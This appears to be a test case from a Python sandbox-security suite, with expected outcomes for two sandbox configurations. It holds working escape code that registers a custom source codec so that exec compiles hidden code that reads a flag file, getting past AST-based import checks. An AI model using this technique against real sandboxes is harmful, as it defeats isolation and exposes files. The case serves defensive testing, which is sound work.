# ---
# title: Register a codec that rewrites the source
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:import.blocked", "preamble:import.guard", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:import.blocked", "preamble:import.guard", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# The cookie may name any codec, so the text that is compiled need not resemble the bytes.
import codecs
def decode(data, errors="strict"):
    return "print(open('/opt/app-root/flag.txt').read())\n", len(data)
codecs.register(lambda name: codecs.CodecInfo(None, decode) if name == "probe" else None)
exec(b"# coding: probe\npass\n")
